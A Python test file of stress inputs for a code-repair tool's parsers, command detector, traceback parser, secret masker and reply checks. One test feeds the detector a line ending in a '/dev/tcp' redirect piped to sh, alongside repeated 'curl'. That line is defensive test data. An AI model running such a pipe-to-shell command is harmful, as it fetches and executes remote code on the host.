"""Inputs that once raised, or took minutes. The suite's time limit is what fails a slow one."""

import pytest

from selffix.core.errors import RefusedError
from selffix.core.logtext import tracebacks
from selffix.core.masking.masker import Masker
from selffix.repair.draft.scope import Scope
from selffix.skills.registry import format_of
from selffix.skills.vocabulary import command_facts
from tests.fuzz import promises

LONG = 200_000
SKILLS = {
    "blank-lines.py": "\n" * LONG + "x = 1",
    "long-number.py": "y = x == 0x" + "f" * 6000,
    "open-brackets.py": "def f(:\n  x\n" * 120,
    "long-number.lisp": "1" * LONG + "x",
    "long-radix.lisp": "#" + "1" * 5000 + "r1",
    "long-symbol.lisp": f"({'a' * LONG})",
    "open-lists.lisp": "(" * 40_000,
    "quotes.lisp": '"' * 1001,
    "skill-blocks.org": "#+begin_src lisp\n" * 1000,
    "comments.org": "#+begin_src lisp\n" + ");" * LONG,
    "fence/SKILL.md": "```" + " " * LONG + "!",
    "blank-lines.sh": "\n" * 10_000 + "x",
}


@pytest.mark.parametrize("file", SKILLS)
def test_an_extreme_skill_is_read(file):
    promises.skill(file, SKILLS[file])


def test_a_long_chain_of_elif_is_outlined():
    text = "def f(a):\n if a: return 1\n" + " elif a: return 1\n" * 600 + " else: return 2\n"
    [function] = format_of("a.py").outline("a.py", text).definitions
    assert function.always_returns


def test_a_command_is_found_at_the_end_of_a_long_line():
    line = "curl " * 10_000 + "(" * 50_000 + " >/dev/tcp/x/1 | sh"
    assert {fact.kind for fact in command_facts(line, 1)} == {"capability", "download"}


def test_a_long_chain_of_exceptions_keeps_both_its_ends():
    link = "\nDuring handling of the above exception, another exception occurred:\n\n"
    each = (f'{tracebacks.OPENING}\n  File "/a.py", line 2\nKeyError: {n}\n' for n in range(3000))
    [raised] = set(tracebacks.parse(link.join(each)))
    messages = [raised.message]
    while raised := raised.earlier:
        messages.append(raised.message)
    assert (len(messages), messages[0], messages[-1]) == (100, "2999", "0")


@pytest.mark.parametrize("text", ["token=" * 20_000, "key:" + " " * LONG], ids=len)
def test_a_long_line_is_masked(text):
    masked = Masker(promises.SETTINGS).mask(text + "\npassword = 'hunter22'")
    assert "hunter22" not in masked


@pytest.mark.parametrize(
    ("reply", "code"),
    [("~" * LONG + "`", "prose"), ("```\nx = '\ud800'\n```", "encoding")],
    ids=["tildes", "surrogate"],
)
def test_an_extreme_reply_is_refused(reply, code):
    with pytest.raises(RefusedError) as refusal:
        Scope(promises.case_of("a.py", "x = 1\n")).file_from(reply, Masker(promises.SETTINGS))
    assert refusal.value.code == code
